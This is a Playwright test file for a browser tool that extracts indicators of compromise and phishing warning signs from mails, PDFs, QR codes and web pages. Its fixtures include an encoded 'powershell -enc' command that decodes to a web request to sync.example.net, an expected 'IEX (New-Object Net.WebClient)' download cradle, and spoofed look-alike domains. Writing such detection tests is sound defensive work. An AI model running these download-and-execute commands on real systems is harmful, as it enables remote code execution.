import { readFileSync } from 'node:fs';
import { DOCUMENT_FOLDERS, documentNamed, documentsIn } from '../support/documents.js';
import { linesAt, mailOf, pdfOf } from '../support/make-documents.js';
import { cardIn, hover, press } from './support/cards.js';
import { chooseFile, showsText, startFirefox } from './support/firefox.js';
import { expect, test } from './support/fixtures.js';
import { checkButton, finished, rowsOf, valuesIn, choose, clipboardOf, exported, openedBy } from './support/lists.js';

test.use({ usesOptions: false });

const OWN_DOMAIN = 'velmora-works.com';
const COMMAND = documentNamed('command-line.txt');
const setOwnDomain = (loupe) => loupe.change({ ownDomains: [OWN_DOMAIN] });

async function drop(page, name, buffer) {
  await page
    .getByLabel('File', { exact: true })
    .setInputFiles({ name, buffer: Buffer.from(buffer), mimeType: 'application/octet-stream' });
  await expect(page.getByRole('region', { name: 'List' }).or(page.getByRole('alert'))).toBeVisible();
}

async function listOf(loupe, name, buffer) {
  const page = await loupe.open('/workbench.html#/bulk');
  await drop(page, name, buffer);
  return page;
}

for (const folder of DOCUMENT_FOLDERS) {
  test(`every file in ${folder.name} gives its rows, and nothing is sent`, async ({ loupe, service }) => {
    const documents = documentsIn(folder);
    test.skip(!documents.length, `skipped: ${folder.name} is not there`);
    await setOwnDomain(loupe);
    const page = await loupe.open('/workbench.html#/bulk');
    for (const { name, bytes, has, lacks, shows } of documents) {
      await drop(page, name, bytes);
      const values = await valuesIn(page);
      expect(values, name).toEqual(expect.arrayContaining(has));
      expect(
        values.filter((value) => lacks.includes(value)),
        name,
      ).toEqual([]);
      for (const words of shows) await expect(page.getByText(words).first()).toBeVisible();
      await page.getByRole('button', { name: `Remove ${name}` }).click();
      await expect(page.getByRole('region', { name: 'List' })).toBeHidden();
    }
    expect(service.log).toEqual([]);
  });
}

test('Firefox reads a PDF, a QR code and an Outlook message', { tag: '@slow' }, async () => {
  const firefox = await startFirefox();
  try {
    const page = await firefox.open(
      new URL('/workbench.html#/bulk', await firefox.options.evaluate(() => location.href)).href,
    );
    const outlook = documentsIn(DOCUMENT_FOLDERS[1]);
    if (!outlook.length) console.log('The Outlook messages were skipped: ../shared is not there.');
    for (const { name, bytes, has } of [
      ...['advisory.pdf', 'reported.eml', 'code.png', 'workbook.xlsx'].map(documentNamed),
      ...outlook,
    ]) {
      await chooseFile(page, 'File', name, bytes);
      for (const value of has) await showsText(page, value);
      await page.evaluate(() => document.querySelector('.chips button').click());
      await showsText(page, 'Check many indicators at once');
    }
  } finally {
    await firefox.browser.close();
  }
});

test('a forwarded mail shows its summary, also after a check and a reload, and hands an attachment to Files', async ({
  loupe,
  service,
}) => {
  await setOwnDomain(loupe);
  const forward = mailOf(
    [`From: staff@${OWN_DOMAIN}`, 'Subject: Is this real?'],
    [['message/rfc822', documentNamed('reported.eml').bytes]],
  );
  const page = await listOf(loupe, 'forward.eml', forward);
  await checkButton(page).click();
  await expect(page.locator('.filters')).toContainText(/(\d+) of \1 lookups/);
  await page.reload();

  const mail = page.locator('.mail[open]');
  await expect(mail).toContainText('Mailbox full');
  await expect(mail).toContainText('203.0.113.120 first outside relay');
  await expect(mail).toContainText(`SPF fail · DKIM none · DMARC failas reported by mx.${OWN_DOMAIN}`);
  await expect(mail.getByRole('list', { name: 'Warning signs' }).getByRole('listitem')).toHaveText([
    `The sender looks like your domain ${OWN_DOMAIN}`,
    `The display name shows another address, it@${OWN_DOMAIN}`,
    'Replies go to a different domain',
    `A link shows portal.${OWN_DOMAIN} but goes to login.example.net`,
    'The attachment invoice.pdf contains a QR code',
  ]);
  expect(await rowsOf(page)).toEqual(
    expect.arrayContaining([
      expect.objectContaining({
        indicator: 'https://pay.example.net/i/412',
        seen: 'attached message › invoice.pdf › QR code',
      }),
      expect.objectContaining({
        indicator: 'velmora-w0rks.com',
        why: expect.stringContaining('Looks like your domain'),
      }),
    ]),
  );
  expect(service.calls().join()).not.toContain(OWN_DOMAIN);

  await choose(page, 'Copy for ticket', 'Plain text');
  await expect(page.getByText(/rows: Copied/)).toBeVisible();
  const { text: ticket } = await clipboardOf(page);
  expect(ticket).toMatch(/^forward\[\.\]eml\n\nSubject: Mailbox full\nFrom: it@velmora-w0rks\[\.\]com/);
  expect(ticket).toContain('Checks: SPF fail, DKIM none, DMARC fail\n');
  expect(ticket).toContain('Warning sign: Replies go to a different domain');
  expect(ticket).toContain('velmora-w0rks[.]com\n  Reason: Looks like one of our own domains.');
  expect(ticket).toContain('Found in: attached message › invoice[.]pdf › QR code');

  // A colleague who has not entered the own domain yet must not send it by checking the handed-over list.
  const handedOver = [await exported(page, 'JSON'), await exported(page, 'CSV')];
  const unticked = async (list) => (await rowsOf(list)).filter(({ isTicked }) => !isTicked);
  const lists = [];
  for (const { name, buffer } of handedOver) lists.push(await listOf(loupe, name, buffer));
  expect(await unticked(lists[0])).toEqual([]);
  await expect(lists[0].locator('.remarks')).toContainText(/Subject: Mailbox full.*The sender looks like your domain/);
  await loupe.change({ ownDomains: [] });
  for (const list of lists) {
    await list.bringToFront();
    await expect
      .poll(() => unticked(list))
      .toMatchObject(
        [OWN_DOMAIN, `https://portal.${OWN_DOMAIN}/mail`].map((indicator) => ({
          indicator,
          why: expect.stringContaining('Internal for the list’s author'),
        })),
      );
  }
  await page.bringToFront();

  const hash = (await mail.getByTitle('SHA-256').first().getAttribute('title')).slice(-64);
  await mail.getByRole('button', { name: 'Open in Files' }).first().click();
  await expect(page.getByText(hash).first()).toBeVisible();
  expect(service.calls().join()).not.toContain('upload');
  await page.getByRole('button', { name: 'Upload' }).first().click();
  await expect.poll(() => service.calls().join()).toContain('upload');
});

test('nothing in a mail is drawn or fetched, and a pass has no colour', async ({ loupe, site }) => {
  const address = site.serve('<p>tracked');
  const requests = [];
  loupe.context.on('request', (request) => requests.push(request.url()));
  const html = `<img src="${address}"><script src="${address}"></script><link rel=stylesheet href="${address}">`;
  const headers = [
    'Received: from a (203.0.113.7) by mx.example.org',
    'Received: from b (192.0.2.1) by a',
    'Authentication-Results: mx.example.org; spf=pass',
    'From: a@example.com',
    'Subject: <img src=x> <b>Pay</b>',
  ];
  const page = await listOf(
    loupe,
    'a.eml',
    mailOf(headers, [
      ['text/html', html],
      ['text/html; name=a.html', html],
    ]),
  );
  await expect(page.getByRole('heading', { name: '<img src=x> <b>Pay</b>' })).toBeVisible();
  await expect(page.getByText('the sender may have written it')).toBeVisible();
  const colourOf = (text) => page.getByText(text).evaluate((element) => getComputedStyle(element).color);
  expect(await colourOf('SPF pass')).toBe(await colourOf('DKIM not reported'));
  expect(requests.filter((url) => !url.startsWith('chrome-extension:'))).toEqual([]);
});

test('a picture that is copied in a browser can be pasted, and a bad picture says why', async ({ loupe }) => {
  const { bytes, has } = documentNamed('code.png');
  const page = await loupe.open('/workbench.html#/bulk');
  await expect(page.getByLabel('Indicators')).toBeVisible();
  await page.evaluate((base64) => {
    const clipboardData = new DataTransfer();
    clipboardData.items.add(new File([Uint8Array.fromBase64(base64)], 'image.png'));
    clipboardData.setData('text/html', '<img src="https://example.com/code.png">');
    dispatchEvent(new ClipboardEvent('paste', { clipboardData }));
  }, bytes.toString('base64'));
  await expect.poll(() => valuesIn(page)).toEqual(has);

  const huge = Buffer.from(bytes);
  for (const at of [16, 20]) huge.writeUInt32BE(30_000, at);
  const files = { 'icon.png': readFileSync('public/icons/128.png'), 'huge.png': huge };
  await page
    .getByLabel('File', { exact: true })
    .setInputFiles(Object.entries(files).map(([name, buffer]) => ({ name, buffer, mimeType: 'image/png' })));
  await expect(page.locator('p.error')).toHaveText([
    /icon.png is a picture with no QR code/,
    /huge.png is over the limit of 40 megapixels/,
  ]);
  await expect.poll(() => valuesIn(page)).toEqual(has);
});

test('a list shows decoded text beside its indicators', async ({ loupe }) => {
  const page = await loupe.open('/workbench.html#/bulk');
  await page.getByLabel('Indicators').fill(String(COMMAND.bytes));
  await expect(page.getByRole('figure')).toContainText('IEX (New-Object Net.WebClient)');
  await expect(page.getByRole('list', { name: 'Decoded values' })).toHaveText(COMMAND.has[0]);
  await checkButton(page).click();
  await finished(page, 1);
});

test('an encoded command on a page is marked, and sends nothing until a value is clicked', async ({
  loupe,
  service,
  site,
}) => {
  const argument = Buffer.from('iwr sync.example.net', 'utf16le').toString('base64');
  const page = await loupe.open(
    site.serve(`<p>powershell -enc ${argument}<table><tr><th>Host<th>User<tr><td>velmora.li<td>jun.li</table>`),
  );
  await expect
    .poll(() =>
      page.evaluate(() =>
        [...(CSS.highlights.get('loupe-found') ?? [])]
          .map(({ startContainer, startOffset, endOffset }) => startContainer.data.slice(startOffset, endOffset))
          .toSorted(),
      ),
    )
    .toEqual([argument, 'velmora.li']);
  await hover(page, argument, { words: 'iwr sync.example.net' });
  expect(service.log).toEqual([]);
  await press(page, 'sync.example.net');
  await cardIn(page, 'Suspicious');
});

test('a look-alike is named in the workbench and on a Console site, and on no other page', async ({ loupe, site }) => {
  await setOwnDomain(loupe);
  const name = new URL('http://vеlmora-works.com').hostname;
  const warning = `Looks like your domain ${OWN_DOMAIN}, but is not. In Unicode, the name reads vеlmora-works.com.`;
  await expect((await loupe.open(`/workbench.html#/lookup/${name}`)).getByRole('dialog')).toContainText(warning);

  const page = await loupe.list(name);
  expect(JSON.stringify(await hover(page, name, { words: 'In Unicode' }))).not.toContain('Looks like');
  await loupe.setLevel(site.origin(), 'console');
  await hover(await loupe.list(name), name, { words: warning });
});

test('on a tab that shows a PDF, the popup says to save it, and lists its indicators if it is dropped there', async ({
  loupe,
  site,
}) => {
  const pdf = await pdfOf([{ texts: linesAt(['192.0.2.1']) }]);
  const page = await loupe.open(site.serve(pdf, { type: 'application/pdf' }));
  const popup = await loupe.popup(page);
  await expect(popup.getByText('save it and drop it')).toBeVisible();
  await popup
    .getByLabel('File', { exact: true })
    .setInputFiles({ name: 'a.pdf', mimeType: 'application/pdf', buffer: Buffer.from(pdf) });
  const list = await openedBy(loupe, () => popup.getByRole('button', { name: 'List the indicators in it' }).click());
  await expect.poll(() => rowsOf(list)).toMatchObject([{ indicator: '192.0.2.1', seen: 'page 1' }]);
});
